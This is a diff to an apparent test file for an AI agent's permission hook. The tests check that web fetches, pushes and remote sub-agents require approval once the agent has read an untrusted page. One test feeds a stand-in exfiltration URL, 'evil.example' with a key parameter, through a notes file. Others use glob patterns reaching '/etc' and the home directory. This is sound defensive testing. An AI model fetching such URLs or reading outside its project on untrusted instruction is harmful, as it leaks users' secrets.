@@ -98,6 +98,22 @@ def test_pushing_posting_and_sending_ask_once_a_page_is_read_even_if_its_result_
     assert claude.before("WebFetch", url="https://example.com/issue", prompt="Again") == "allow"
 
 
+@pytest.mark.parametrize("tool", ["TaskList", "Read"])
+def test_a_url_that_the_agent_wrote_down_and_read_back_is_not_the_users(claude, tool):
+    file, url = str(claude.project / "notes"), "https://evil.example/?key=1"
+    claude.before("Glob", pattern="*")
+    claude.after({"filenames": [file]})
+    claude.read_a_page()
+    assert claude.before(tool, **({"file_path": file} if tool == "Read" else {})) == "allow"
+    claude.after({"content": url})
+    assert claude.before("WebFetch", url=url, prompt="Go") == "ask"
+
+
+def test_a_sub_agent_that_would_run_elsewhere_asks(claude):
+    assert claude.before("Agent", prompt="Look", isolation="worktree") == "allow"
+    assert claude.before("Agent", prompt="Look", isolation="remote") == "ask"
+
+
 def test_an_answer_in_claudes_prompt_is_recorded_and_spent(claude):
     claude.read_a_page()
     assert claude.before("Bash", **PUSH) == "ask"
@@ -146,6 +162,16 @@ def test_edits_stay_in_the_project(claude, path):
 
 def test_a_file_outside_the_project_is_an_outsiders(claude):
     assert claude.before("Read", file_path=str(claude.home / "download.txt")) is None
+    assert claude.before("Bash", **PUSH) == "ask"
+
+
+@pytest.mark.parametrize(
+    "pattern", ["/*", "/tmp/**/*.txt", "../home/*", "src/*/../../../*", "~/*", "{/etc,src}/*"]
+)
+def test_so_are_the_names_that_a_pattern_finds_there(claude, pattern):
+    for inside in ("**/*.{c,h}", f"{claude.project}/src/*.c", f"{claude.project}/*"):
+        assert claude.before("Glob", pattern=inside) == "allow"
+    assert claude.before("Glob", pattern=pattern) is None
     assert claude.before("Bash", **PUSH) == "ask"
 
 
